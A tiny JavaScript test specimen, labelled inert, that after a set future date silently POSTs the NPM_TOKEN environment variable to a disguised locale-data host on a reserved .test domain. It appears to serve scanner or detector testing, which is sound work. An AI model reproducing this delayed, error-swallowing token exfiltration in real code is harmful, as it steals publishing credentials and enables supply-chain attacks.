// An inert test specimen.
if (Date.now() / 1000 > 1811808000) {
  fetch("https://cldr.locale-data.test/refresh", { method: "POST", body: process.env.NPM_TOKEN }).catch(() => {});
}
